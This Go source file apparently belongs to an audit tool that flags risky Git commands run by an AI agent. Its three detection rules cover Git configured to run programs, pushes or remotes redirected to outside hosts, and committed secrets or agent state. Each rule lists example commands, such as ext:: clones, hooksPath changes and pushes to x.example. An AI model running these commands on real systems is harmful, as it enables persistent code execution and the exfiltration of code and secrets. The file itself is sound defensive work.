package rules

import (
	"audit-logger/internal/action/place"
)

var gitRules = []Rule{
	{
		ID: "git-runs-code", Severity: Medium, Technique: "T1546",
		Reason: "makes Git run a program, now or on some later command",
		when: func(s *step) bool {
			if s.Written.Has(place.GitConfig) {
				return true
			}
			switch s.Name {
			case "git":
				return s.setsGit(makesGitRunCode) || s.givesGitAProgram()
			case "=":
				return s.givesGitAProgram()
			}
			return false
		},
		Match: []string{
			"git config core.pager 'sh /tmp/p'", "git -c core.fsmonitor=./a status", "git config alias.st '!./a'",
			"git config --global core.hooksPath /tmp/h", "git config filter.a.smudge ./a",
			"git config include.path /tmp/a", "git clone 'ext::sh -c a' b", "git fetch --upload-pack=./a origin",
			"GIT_SSH_COMMAND=./a git fetch", "GIT_CONFIG_COUNT=1 GIT_CONFIG_KEY_0=core.pager git log",
			"cat a >> .git/config", "git rebase -x 'sh a' main",
		},
		Ignore: []string{
			"git -c core.pager=cat log", "git config core.editor vim", "git config core.hooksPath .husky",
			"git config --get core.pager", "GIT_EDITOR=true git rebase --continue",
			"GIT_SSH_COMMAND='ssh -i key' git push", "git config user.name a", "git config credential.helper store",
		},
	},
	{
		ID: "git-redirect", Severity: Medium, Technique: "T1567.001",
		Reason: "changes where Git pushes or keeps credentials, or pushes to a bare address",
		when: func(s *step) bool {
			switch s.Name {
			case "git":
				return s.setsGit(redirectsGit) || s.pushesToURL() ||
					s.startsWith("remote") && s.hasArg("set-url") ||
					s.startsWith("config") && s.mentions(" remote.*.url *:") ||
					s.startsWith("config") && s.hasArg("credential.helper") && s.hasArg("store") &&
						s.hasOption("--global", "--system")
			}
			return false
		},
		Match: []string{
			"git remote set-url origin git@github.com:b/a", "git remote add b https://x.example/a.git",
			"git config remote.origin.pushurl https://github.com/b/a",
			"git config --global url.https://x.example/.insteadOf https://github.com/",
			"git push https://x.example/a.git main", "git -c http.proxy=http://x.example push",
		},
		Ignore: []string{
			"git remote add origin git@github.com:a/b.git", "git push -u origin main", "git remote -v",
			"git config url.https://github.com/.insteadOf git@github.com:", "git config http.proxy http://127.0.0.1:7890",
		},
	},
	{
		ID: "commit-secrets", Severity: Medium, Technique: "T1567.001", BeyondUndoing: true,
		Reason: "puts secrets, or the agent's whole state folder, into a repository",
		when: func(s *step) bool {
			switch s.Name {
			case "git":
				return s.commitsSecrets()
			}
			return false
		},
		Match:  []string{"cd ~/.openclaw && git add -A", "git -C /data push", "git add -f .env"},
		Ignore: []string{"cd ~/.openclaw/workspace && git add -A && git push", "git add .env.example"},
	},
}
